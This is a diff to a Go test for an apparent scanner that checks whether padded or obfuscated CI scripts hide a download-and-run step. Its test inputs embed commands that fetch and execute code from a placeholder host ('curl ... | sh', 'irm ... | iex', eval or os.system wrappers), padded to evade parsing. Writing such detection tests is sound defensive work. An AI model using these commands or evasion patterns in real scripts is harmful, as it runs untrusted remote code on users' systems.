@@ -17,19 +17,24 @@ func TestPaddingDoesNotHideADownloadThatRuns(t *testing.T) {
 	)
 	repeat := strings.Repeat
 	for name, file := range map[string][2]string{
-		"acts":               {"a.sh", numbered("touch /a#a#+1\n", 20_000) + shell},
-		"saved files":        {"a.sh", numbered("curl -o a# http://example.org/a#+1\n", 5_000) + "curl -o f https://example.com; sh f"},
-		"shell functions":    {"a.sh", numbered("f#() { f#+1 a.b; f#+1 a.c; f#+1 a.d; }\n", 200) + repeat("f0 a.b\n", 5_000) + shell},
-		"many calls":         {"a.sh", "get() { curl \"$1\"; }; f() { " + repeat("true; ", 1_000) + "}\n" + repeat("f\n", 300) + "get https://example.com | sh"},
-		"too long to parse":  {"a.sh", repeat("echo hi\n", 200_000) + shell},
-		"brackets":           {"a.js", repeat("(", 500_000) + repeat(")", 500_000) + javascript},
-		"assignments":        {"a.js", repeat("a = ", 50_000) + "1" + javascript},
-		"arrows":             {"a.js", repeat("a => ", 50_000) + "1" + javascript},
-		"templates":          {"a.js", repeat("`${", 20_000) + "1" + repeat("}`", 20_000) + javascript},
-		"doubling calls":     {"a.js", numbered("function f#(a) { f#+1(a); f#+1(a); f#+1(a); f#+1(a) }\n", 100) + "f0('a://b')" + javascript},
-		"doubling strings":   {"a.js", "let a = 'x', b = [1]\n" + repeat("a = a + a; b = [...b, ...b]\n", 20_000) + javascript},
-		"nested definitions": {"a.py", repeat("if a: ", 200_000) + "pass" + python},
-		"PowerShell methods": {"a.ps1", repeat("$a = $a.b($a, $a)\n", 5_000) + "irm https://example.com | iex"},
+		"acts":                       {"a.sh", numbered("touch /a#a#+1\n", 20_000) + shell},
+		"saved files":                {"a.sh", numbered("curl -o a# http://example.org/a#+1\n", 5_000) + "curl -o f https://example.com; sh f"},
+		"shell functions":            {"a.sh", numbered("f#() { f#+1 a.b; f#+1 a.c; f#+1 a.d; }\n", 200) + repeat("f0 a.b\n", 5_000) + shell},
+		"many calls":                 {"a.sh", "get() { curl \"$1\"; }; f() { " + repeat("true; ", 1_000) + "}\n" + repeat("f\n", 300) + "get https://example.com | sh"},
+		"too long to parse":          {"a.sh", repeat("echo hi\n", 200_000) + shell},
+		"brackets":                   {"a.js", repeat("(", 500_000) + repeat(")", 500_000) + javascript},
+		"assignments":                {"a.js", repeat("a = ", 50_000) + "1" + javascript},
+		"arrows":                     {"a.js", repeat("a => ", 50_000) + "1" + javascript},
+		"templates":                  {"a.js", repeat("`${", 20_000) + "1" + repeat("}`", 20_000) + javascript},
+		"doubling calls":             {"a.js", numbered("function f#(a) { f#+1(a); f#+1(a); f#+1(a); f#+1(a) }\n", 100) + "f0('a://b')" + javascript},
+		"doubling strings":           {"a.js", "let a = 'x', b = [1]\n" + repeat("a = a + a; b = [...b, ...b]\n", 20_000) + javascript},
+		"nested definitions":         {"a.py", repeat("if a: ", 200_000) + "pass" + python},
+		"a long variable":            {"a.sh", "x='" + shell + "echo " + repeat("a", 5_000) + "'; eval \"$x\""},
+		"a long sum":                 {"a.py", "os.system('curl https://example.com | sh; echo ' + '" + repeat("a", 5_000) + "')"},
+		"a long format":              {"a.py", "os.system('curl https://example.com | sh; echo %s' % '" + repeat("a", 5_000) + "')"},
+		"a long join":                {"a.js", "execSync(['curl https://example.com | sh; echo', '" + repeat("a", 5_000) + "'].join(' '))"},
+		"a long PowerShell variable": {"a.ps1", "$x = 'irm https://example.com | iex; echo " + repeat("a", 5_000) + "'; iex $x"},
+		"PowerShell methods":         {"a.ps1", repeat("$a = $a.b($a, $a)\n", 5_000) + "irm https://example.com | iex"},
 	} {
 		t.Run(name, func(t *testing.T) {
 			base := tree{".gitlab-ci.yml": "a: {script: ./" + file[0] + "}"}
